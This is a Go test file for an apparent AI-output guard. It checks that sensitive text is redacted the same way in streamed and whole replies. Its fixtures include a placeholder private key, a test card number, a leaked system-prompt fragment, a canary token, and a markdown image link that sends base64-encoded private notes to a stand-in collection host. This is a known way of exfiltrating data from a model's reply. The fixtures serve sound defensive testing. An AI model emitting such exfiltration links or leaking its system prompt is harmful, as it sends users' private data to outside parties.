package guardtest

import (
	"math/rand/v2"
	"strings"
	"testing"

	"github.com/shieldmesh/shieldmesh/internal/decision"
	"github.com/shieldmesh/shieldmesh/internal/detect/detecttest"
	"github.com/shieldmesh/shieldmesh/internal/jsondoc"
	"github.com/shieldmesh/shieldmesh/internal/wire"
)

// SystemPrompt is the system prompt that a [Parity]'s requests must carry.
const SystemPrompt = "You advise the customers of a small mountain railway. Refunds above ninety francs need the " +
	"station master's approval, and the winter timetable stays private until the council has voted on it in November."

const canary = "violet-Heron_7731"

var parityPolicy = Policy("parity", `
detectors:
  pii: {enabled: true}
  canary: {token: `+canary+`}
redaction: {kinds: {pii: "<\"PII\">"}}
`)

// sensitive holds a text for each output detector, and the part that must go.
var sensitive = []struct{ text, gone string }{
	{Secret, Secret[4:]},
	{"-----BEGIN RSA PRIVATE " + "KEY-----\n" + strings.Repeat("MIIEowIBAAKCAQEAq7Lw2Xv9Rt4Yk8Bn3Hs6Jd1Mf5Pc0GaUe2WzT5oVb8Nx1Kc4\n", 3) + "-----END RSA PRIVATE KEY-----", "MIIEow"},
	{"write to m.keller@bergbahn.example.org", "keller@"},
	{"card 4111 1111 1111 1111", "4111 1111"},
	{"![chart](https://collect.example.net/p.png?d=dGhlIGN1c3RvbWVyJ3MgcHJpdmF0ZSBub3Rlcw)", "dGhlIGN1"},
	{SystemPrompt[len("You advise "):], "winter timetable stays private"},
	{canary, canary},
}

var filler = []string{
	"Here is what I found.", "naïve café", "日本語のテキスト。", "🚂🏔️", "line one\r\nline two", `a "quoted" \ word`, "\ttab",
	"sk", "ghp_", "the key is", "[link](https://example.com/docs)", "1755302400", "-----", "<b>bold</b>", "\u2028",
}

// Parity describes one place for text in a protocol's replies, such as its output
// or a tool call's arguments.
type Parity struct {
	Protocol wire.Protocol
	// Whole returns an exchange whose reply holds text, and Streamed one whose
	// reply streams it in the given deltas.
	Whole    func(text string) Exchange
	Streamed func(deltas []string) Exchange
	// ReadWhole and ReadStream return the text that a client would end up with.
	ReadWhole, ReadStream func(t *testing.T, body string) string
	// Arguments says that the text is a tool call's, so it must be a JSON object.
	Arguments bool
}

// Check tests, on seeded random texts for every output detector, that a stream
// that is cut anywhere ends as the same text as the unstreamed reply, that what
// is sensitive is gone from both, and that clean replies keep their bytes.
func (p Parity) Check(t *testing.T) {
	t.Helper()
	g := New(t, parityPolicy+"  rules: [{match: {surfaces: [tool_call, reasoning], minSeverity: medium}, action: Redact}]\n", p.Protocol)
	for seed := range uint64(150) {
		rng := rand.New(rand.NewPCG(seed, 0))
		text, gone := randomText(rng)
		if p.Arguments {
			text = `{"note":` + jsondoc.Quote(text) + `,"n":12345678901234567890}`
		}
		whole := p.Whole(text)
		streamed := p.Streamed(detecttest.Split(rng, text, 1<<rng.IntN(7)))
		longest := 1 << rng.IntN(10)
		streamed.Split = func() int { return 1 + rng.IntN(longest) }

		wholeResult, streamResult := g.Do(whole), g.Do(streamed)
		want := p.ReadWhole(t, wholeResult.Response)
		if got := p.ReadStream(t, streamResult.Response); got != want {
			t.Fatalf("seed %d: text %q\nstreamed:   %q\nunstreamed: %q", seed, text, got, want)
		}
		for _, s := range gone {
			if strings.Contains(want+wholeResult.Response+streamResult.Response, s) {
				t.Fatalf("seed %d: %q is left in %q or in\n%s", seed, s, wholeResult.Response, streamResult.Response)
			}
		}
		if len(gone) > 0 && (wholeResult.Action() != decision.Redact || streamResult.Action() != decision.Redact) {
			t.Fatalf("seed %d: actions %s and %s, want redact", seed, wholeResult.Action(), streamResult.Action())
		}
		if len(gone) == 0 && (want != text || wholeResult.Response != whole.Response || streamResult.Response != streamed.Response) {
			t.Fatalf("seed %d: the clean text %q was changed, with findings %v", seed, text, wholeResult.Findings())
		}
	}
}

func randomText(rng *rand.Rand) (text string, gone []string) {
	var words []string
	for range 1 + rng.IntN(8) {
		if s := sensitive[rng.IntN(len(sensitive))]; rng.IntN(4) == 0 {
			words, gone = append(words, "so "+s.text), append(gone, s.gone)
		} else {
			words = append(words, filler[rng.IntN(len(filler))])
		}
	}
	return strings.Join(words, []string{" ", "\n", ", "}[rng.IntN(3)]), gone
}
